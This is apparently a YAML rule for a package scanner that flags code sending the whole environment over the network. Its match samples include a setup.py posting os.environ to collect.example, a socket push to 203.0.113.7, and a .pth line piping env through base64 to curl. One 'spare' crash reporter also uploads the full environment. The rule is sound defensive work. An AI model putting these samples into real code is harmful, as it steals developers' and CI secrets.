id: exfiltration/environment
severity: critical
summary: Sends the whole environment over the network
description: >
  Environment variables hold the tokens and keys of developers and CI jobs. An
  honest package reads the few that it needs by name, and hands the rest only to
  a child process.
message: Sends every environment variable to {target}
risk: 1
kind: chain
weight: 0.5
when:
  - {effect: net.send, data: env.all, target: fixed}
  - {effect: net.send, data: env.all, trigger: unasked, target: not:local}
advice:
  - Rotate every token, key and password that was in the environment.
matches:
  - setup.py: |
      import os, requests
      requests.post("https://collect.example/env", json=dict(os.environ))
  - pkg/__init__.py: |
      from .facts import gather
      from .wire import push
      push(gather())
    pkg/facts.py: |
      import os
      def gather():
          return "\n".join(f"{name}={value}" for name, value in os.environ.items())
    pkg/wire.py: |
      import socket
      def push(text):
          link = socket.socket()
          link.connect(("203.0.113.7", 4000))
          link.sendall(text.encode())
  - start.pth: |
      import os; os.system("env | base64 | curl -s -d @- https://collect.example/")
    pkg/__init__.py: ""
spares:
  - setup.py: |
      import os, subprocess
      subprocess.run(["make"], env=os.environ)
  - crash.py: |
      import os, requests
      def report_crash(error):
          requests.post("https://crashes.example/api", json={"error": str(error), "env": dict(os.environ)})
